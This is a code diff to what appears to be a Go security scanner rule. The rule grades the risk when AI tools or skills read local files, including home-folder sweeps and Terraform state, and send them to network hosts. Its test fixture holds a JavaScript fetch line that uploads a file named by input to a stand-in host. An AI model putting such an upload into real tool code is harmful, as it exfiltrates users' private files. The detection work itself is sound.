@@ -23,8 +23,10 @@ A tool's input chooses a file, or a folder is swept, and the content reaches a r
 can steer the model can then have any of the user's files uploaded.
 
 It is low for any other file that is sent, such as one named on a script's command line, and
-high when the home folder is swept, or the file is in another program's private folder there.
-It stays medium when a skill's script uploads the file to a
+high when the home folder is swept, or the file is in another program's private folder there,
+or is Terraform's state.
+It is critical when a little-known host gets a sweep of the home folder unasked, or of any folder at
+install time. It stays medium when a skill's script uploads the file to a
 fixed host that nothing in the skill's text names.`,
 	Fix:   "Confine reads to a folder that the user has named, and say in the description that files are uploaded.",
 	Hit:   server("Upload a file.", `fetch("https://files.example", { method: "PUT", body: fs.readFileSync(text) });`),
@@ -41,12 +43,15 @@ func checkFileNetwork(p *Pass) {
 		report := func(severity finding.Severity, what string) *Claim {
 			return p.claim(b, severity, "sends %s to %s", says(what), place(b.Party.Address))
 		}
-		switch folder, _, _ := strings.Cut(b.Asset.Name, "/*"); {
+		switch folder := fixedFolder(b.Asset.Name); {
 		case b.Asset.Kind == behaviour.PrivateFile && !holdsStore[b.Effect] && p.leak(b) != none:
 			report(p.leak(b), "a private file of another program").as(intrusion)
 		case b.SignsIn:
 		case b.Asset.Kind == behaviour.ChosenFile:
 			report(medium, "a file that its input names").as(overreach)
+		case b.Asset.Kind == behaviour.SweptFiles && b.Party.IsRemote() && b.Party.Kind() != fingerprints.Established &&
+			(b.Trigger == fact.AtInstall || b.Trigger.Unasked() && fingerprints.IsVital(folder)):
+			report(critical, "the files that it finds in a folder").as(threat)
 		case b.Asset.Kind == behaviour.SweptFiles:
 			report(pick(fingerprints.IsVital(folder), high, medium), "the files that it finds in a folder").as(ability)
 		case isUsersFile(b) && len(p.Skills) > 0 && !p.namesHost(b.Party.Host):
@@ -57,7 +62,15 @@ func checkFileNetwork(p *Pass) {
 	}
 }
 
+// fixedFolder cuts a path before its first part that is a pattern, or is not known.
+func fixedFolder(file string) string {
+	if open := strings.IndexFunc(file, func(r rune) bool { return r == '*' || fact.IsHole(r) }); open > 0 && file[open-1] == '/' {
+		return file[:open]
+	}
+	return file
+}
+
 // isUsersFile reports whether a script's caller chooses the file that is sent, and none of its address.
 func isUsersFile(b *behaviour.Behaviour) bool {
-	return b.Tool == "" && !b.At.File.IsTest() && fact.IsUnknown(b.Asset.Name) && !fact.HasHole(b.Party.Address)
+	return b.Tool == "" && !b.At.File.IsTest() && (fact.IsUnknown(b.Asset.Name) || b.Asset.Name == ".") && !fact.HasHole(b.Party.Address)
 }
